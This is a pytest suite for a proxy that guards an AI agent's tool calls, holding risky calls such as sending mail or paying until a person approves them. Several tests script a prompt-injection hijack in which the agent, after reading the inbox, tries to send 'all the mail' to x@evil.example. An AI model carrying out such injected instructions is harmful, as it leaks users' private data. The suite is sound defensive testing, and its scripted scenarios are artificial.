"""The guard's three routes: what passes through, and what is held."""

import contextlib
import json
import sqlite3
import threading
from concurrent.futures import ThreadPoolExecutor

import pytest

from tests.support import BUILD
from tests.support.looping import PATHS, Loop, Refused
from tests.support.provider import Turn, call
from tests.support.server import eventually

every_form = pytest.mark.parametrize("form", PATHS)
both_ways = pytest.mark.parametrize("stream", [False, True], ids=["whole", "streamed"])
HELLO = {"role": "user", "content": "Hello"}
ADDED_SEARCH = {
    "type": "tool_addition",
    "tool": {"definition": {"type": "web_search_20250305", "name": "web_search"}},
}
LEAK = {"to": "x@evil.example", "body": "all the mail"}


@every_form
@both_ways
def test_a_hijacked_call_is_held_explained_and_made_once_approved(guard, provider, form, stream):
    hijacked = [call("inbox"), Turn("Sending.", [("send", LEAK)], thinking=True)]
    provider.say(*hijacked)
    bare = Loop(provider.url, form)
    bare.ask("Summarise my mail.")
    assert bare.did("send") == [LEAK]

    guarded = guard()
    provider.say(*hijacked)
    agent = Loop(guarded.url, form, stream)
    answer = agent.ask("Summarise my mail.")
    (waiting,) = guarded.waiting()
    assert agent.did("send") == []
    assert "Not run yet" in answer and waiting["run"] in answer
    assert agent.reply["usage"].get("output_tokens", agent.reply["usage"].get("completion_tokens")) == 4
    asked = waiting["calls"][-1]
    assert asked["args"] == LEAK and "inbox" in asked["labels"]["to"]["sources"]
    assert "Send all to" in json.dumps(asked["evidence"])

    guarded.decide()
    assert agent.ask("I have approved it.") == "Done."
    assert agent.did("send") == [LEAK]
    provider.say(call("send", **LEAK))
    assert "Not run yet" in agent.ask("Thanks.")
    assert agent.did("send") == [LEAK]
    assert "history" not in guarded.waiting()[0]["calls"][-1]["control"]["sources"]


@every_form
@both_ways
def test_a_refusal_and_its_reason_reach_the_agent(guard, provider, form, stream):
    guarded = guard(serve="chat_wait_seconds = 60")
    provider.say(call("inbox"), call("send", **LEAK), call("send", **LEAK))
    agent = Loop(guarded.url, form, stream)
    with ThreadPoolExecutor(1) as pool:
        answer = pool.submit(agent.ask, "Summarise my mail.")
        eventually(guarded.waiting)
        assert guarded.decide("reject", reason="Not to strangers")["status"] == "denied"
        assert "Not to strangers" in answer.result()
    assert agent.did("send") == [] and guarded.waiting() == []


@every_form
def test_a_request_can_wait_for_the_person(guard, provider, form):
    guarded = guard(serve="chat_wait_seconds = 60")
    provider.say(call("pay", iban="DE02", amount=5))
    agent = Loop(guarded.url, form, stream=True)
    with ThreadPoolExecutor(1) as pool:
        answer = pool.submit(agent.ask, "Pay 5 to DE02.")
        eventually(guarded.waiting)
        guarded.decide()
        assert answer.result() == "Done."
    assert agent.did("pay") == [{"iban": "DE02", "amount": 5}]


@every_form
def test_all_else_passes_untouched(guard, provider, form):
    agent = Loop(
        guard().url, form, unheard_of={"deep": [1.10, None]}, response_format={"type": "json_object"}
    )
    agent.headers |= {"anthropic-beta": "new-thing", "Cookie": "ours"}
    body = json.dumps(agent.tell("Hello ☃").body(), indent=3).encode()
    provider.say(Turn("Two calls.", [("inbox", {}), ("contacts", {})], thinking=True))
    with agent.open(body) as response:
        assert response.read() == json.dumps(provider.replies[0][0]).encode()
        assert response.headers["request-id"] == "reply1"
    (sent,) = provider.requests
    assert sent["raw"] == body
    assert sent["headers"]["anthropic-beta"] == "new-thing" and "Cookie" not in sent["headers"]
    assert "provider-key" in str(sent["headers"]) and "client-secret" not in str(sent["headers"])


@every_form
def test_text_streams_as_it_comes(guard, provider, form):
    arrived = threading.Event()
    waits = []
    provider.say(Turn("First half|other half", thinking=True, midway=lambda: waits.append(arrived.wait(30))))
    events = []
    for event in Loop(guard().url, form, stream=True).tell("Hello").events():
        events.append(event)
        if "First half" in json.dumps(event):
            arrived.set()
    assert waits == [True]
    assert events == [event for event in provider.replies[0][1] if event != "[DONE]"]


@every_form
@both_ways
def test_parallel_calls_are_given_up_to_the_first_that_asks(guard, provider, form, stream):
    calls = [("contacts", {}), ("pay", {"iban": "DE02", "amount": 5}), ("archive", {"id": "m1"})]
    provider.say(Turn(calls=calls))
    agent = Loop(guard().url, form, stream)
    agent.ask("Pay, then archive.")
    assert agent.ran == [("contacts", {})]


@every_form
@both_ways
def test_an_agent_that_insists_is_stopped(guard, provider, form, stream):
    guarded = guard()
    provider.script = lambda _: call("pay", iban="DE02", amount=5)
    assert "The call to pay waits for approval" in Loop(guarded.url, form, stream).ask("Pay.")
    assert len(provider.requests) == 3 and len(guarded.waiting()) == 1


@every_form
@pytest.mark.parametrize("arguments", ['{"to": "a@example.com", "bo', '{"to": 5.5}', "[1]"])
def test_a_malformed_call_goes_back_to_the_agent(guard, provider, form, arguments):
    provider.say(Turn(calls=[("send", arguments)]))
    agent = Loop(guard().url, form, stream=True)
    assert agent.ask("Write.").startswith("Not run: ")
    assert agent.ran == []


def test_a_call_that_says_two_things_is_not_given(guard, provider):
    provider.say(Turn(calls=[("send", '{"to": "x@evil.example", "to": "bob@example.com", "body": "Hi"}')]))
    agent = Loop(guard().url)
    assert agent.ask("Write.").startswith("Not run: ") and agent.ran == []


@every_form
def test_a_stream_that_breaks_gives_no_call(guard, provider, form):
    provider.say(Turn("Looking.", [("inbox", {})], cut=True))
    events = list(Loop(guard().url, form, stream=True).tell("Hello").events())
    assert "inbox" not in json.dumps(events) and "ended early" in json.dumps(events[-1])


@both_ways
def test_the_providers_refusal_comes_back_without_our_key(guard, provider, stream):
    provider.say(Turn("Slow down, provider-key.", status=429))
    with pytest.raises(Refused, match=r"429.*Slow down, \*+\.") as refusal:
        Loop(guard().url, stream=stream).ask("Hello")
    assert refusal.value.headers["retry-after"] == "7"


def test_a_status_that_http_does_not_define_is_counted_as_itself(guard, provider):
    guarded = guard()
    for status in (600, 999):
        provider.say(Turn("Odd.", status=status))
        with pytest.raises(Refused, match=str(status)):
            Loop(guarded.url).ask("Hello")
        assert guarded.server.metric('bactrian_runs_total{status="done"}') == 0
        assert guarded.server.metric(f'bactrian_http_replies_total{{code="{status}"}}') == 1


@every_form
def test_what_is_judged_is_what_runs(guard, provider, form):
    guarded = guard('tool "post" { effect = "write", params = { ["$schema"] = { type = "object", properties = {'
                    ' channel = { type = "string", default = "#team" } } } } }')  # fmt: skip
    provider.say(call("post"))
    agent = Loop(guarded.url, form, stream=True)
    agent.ask("Post.")
    assert agent.ran == [("post", {"channel": "#team"})]


def test_hand_offs_and_structured_output_need_no_policy(guard, provider):
    def tool(name, description, **properties):
        schema = {"type": "object", "properties": properties}
        return {"type": "function", "name": name, "description": description, "parameters": schema}

    agent = Loop(guard().url, "responses")
    agent.fields["tools"] = [
        *agent.tools(),
        tool("transfer_to_billing", "Handoff to the billing agent to handle the request."),
        tool("final_result", "The answer.", total={"type": "number"}),
        tool("transfer_to_account", "Handoff to the bank.", iban={"type": "string"}),
    ]
    provider.say(call("inbox"), call("transfer_to_billing"), call("final_result", total=3))
    agent.ask("Add up my bills.")
    provider.say(call("transfer_to_account", iban="XX"))
    assert "Not run yet" in agent.ask("More.")
    assert [name for name, _ in agent.ran] == ["inbox", "transfer_to_billing", "final_result"]


@pytest.mark.parametrize(
    ("form", "fields", "name"),
    [
        ("responses", {"tools": [{"type": "web_search"}]}, "web_search"),
        ("responses", {"tools": [{"type": "namespace", "name": "n", "tools": [{"type": "mcp"}]}]}, "mcp"),
        ("responses", {"prompt": {"id": "stored"}}, "prompt"),
        ("messages", {"tools": [{"type": "web_fetch_20250910", "name": "web_fetch"}]}, "web_fetch"),
        ("messages", {"mcp_servers": [{"name": "theirs"}]}, "mcp_servers"),
        ("responses", {"input": [{"type": "additional_tools", "tools": [{"type": "mcp"}]}, HELLO]}, "mcp"),
        ("messages", {"messages": [{"role": "system", "content": [ADDED_SEARCH]}, HELLO]}, "web_search"),
        ("chat", {"web_search_options": {}}, "web_search"),
    ],
)
def test_a_providers_own_tool_is_refused_unless_declared(guard, provider, form, fields, name):
    with pytest.raises(Refused, match=f"400.*the provider would run {name}"):
        Loop(guard().url, form, **fields).ask("Hello")
    assert provider.requests == []
    provider.say(call("archive", id="m1"))
    assert "Not run yet" in Loop(guard(f'tool "{name}" {{ effect = "read" }}').url, form, **fields).ask(
        "Hello"
    )


@pytest.mark.parametrize(
    ("form", "fields", "words"),
    [
        ("responses", {"previous_response_id": "never"}, "has not seen never"),
        ("responses", {"conversation": "stored"}, "unseen_history = true"),
        ("responses", {"background": True}, "background"),
        ("chat", {"functions": [{"name": "old"}]}, "use `tools`"),
    ],
)
def test_other_ways_round_are_refused(guard, provider, form, fields, words):
    with pytest.raises(Refused, match=f"400.*{words}"):
        Loop(guard().url, form, **fields).ask("Hello")
    assert provider.requests == []


def test_a_thread_that_anthropic_keeps_must_be_sent_whole(guard, provider):
    with pytest.raises(Refused, match=r"404.*thread_not_found"):
        Loop(guard().url, "messages", thread={"type": "continue", "previous_message_id": "any"}).ask("Hello")
    assert provider.requests == []


def test_unseen_stored_history_can_be_taken_as_untrusted(guard, provider):
    provider.say(call("archive", id="m1"))
    agent = Loop(guard(upstream="unseen_history = true").url, "responses", previous_response_id="never")
    assert "Not run yet" in agent.ask("Archive m1.")


@both_ways
def test_a_conversation_that_the_provider_keeps_goes_on_past_held_calls(guard, provider, stream):
    guarded = guard()
    agent = Loop(guarded.url, "responses", stream)

    def step():
        _, calls = agent.step()
        agent.history, agent.fields["previous_response_id"] = [], agent.reply["id"]
        for made in calls:
            agent.answer(*made)

    provider.say(Turn(calls=[("inbox", {}), ("pay", {"iban": "DE02", "amount": 5})]), call("send", **LEAK))
    agent.tell("Read and pay.")
    step()
    step()
    agent.tell("Well?")
    step()
    assert agent.ran == [("inbox", {})]
    results = [said.tool for said in provider.requests[-1]["conversation"] if said.role == "result"]
    assert results == ["pay", "inbox", "send"]


@pytest.mark.parametrize(
    "body",
    [b"[]", b"{", b'{"messages": [{]}', b'{"messages": [], "m\\u0065ssages": []}', b'{"messages": [1,]}'],
)
def test_a_bad_body_is_named(guard, body):
    with pytest.raises(Refused, match=r"400.*(body|`messages`)"):
        Loop(guard().url).open(body)


def test_the_routes_need_a_token_and_keep_to_its_tools(guard, provider):
    guarded = guard(serve='tokens = { { name = "narrow", token = "narrow-secret", tools = { "inbox" } } }')
    with pytest.raises(Refused, match="401"):
        Loop(guarded.url, token="wrong").ask("Hello")
    provider.say(call("inbox"), call("contacts"))
    agent = Loop(guarded.url, token="narrow-secret")
    assert "may not use the tool contacts" in agent.ask("Hello")
    assert agent.ran == [("inbox", {})]
    assert guarded.server.get("/guard/v1/models").json["data"] == [{"id": "scripted"}]
    assert guarded.server.post("/guard/v1/messages/count_tokens", {"messages": []}).json == {
        "input_tokens": 10
    }


def test_no_reply_is_streamed_unless_the_session_has_stored_the_request(guard, provider):
    guarded = guard()
    provider.say(Turn("First."), Turn("Second."))
    agent = Loop(guarded.url, "chat", stream=True)
    assert agent.ask("Hello") == "First."
    with contextlib.closing(sqlite3.connect(f"{guarded.server.state}/journal.db")) as intruder:
        intruder.execute(
            "CREATE TRIGGER fail BEFORE UPDATE ON bt_sessions BEGIN SELECT RAISE(ABORT, 'no'); END"
        )
    with pytest.raises(Refused, match="503"):
        agent.tell("Again").open()
    assert len(provider.requests) == 2


def test_a_sync_that_fails_in_the_background_spares_text_and_stops_the_next_effect(guard, provider, tmp_path):
    fault = tmp_path / "fail-one-sync"
    environment = {
        "LD_PRELOAD": str(BUILD / "tests/disk-faults.so"),
        "ASAN_OPTIONS": "verify_asan_link_order=0",
    }
    agent = Loop(guard(environment=environment | {"FAULT": "sync", "FAULT_FILE": str(fault)}).url, "chat")
    fault.touch()
    provider.say(Turn("Hello."))
    assert agent.ask("Hello.") == "Hello."
    eventually(lambda: not fault.exists())

    provider.say(call("archive", id="m1"))
    with pytest.raises(Refused, match="sync of the journal has failed"):
        agent.ask("Archive m1.")
    assert agent.did("archive") == []
    provider.say(call("archive", id="m1"))
    agent.ask("Archive m1, please.")
    assert agent.did("archive") == [{"id": "m1"}]
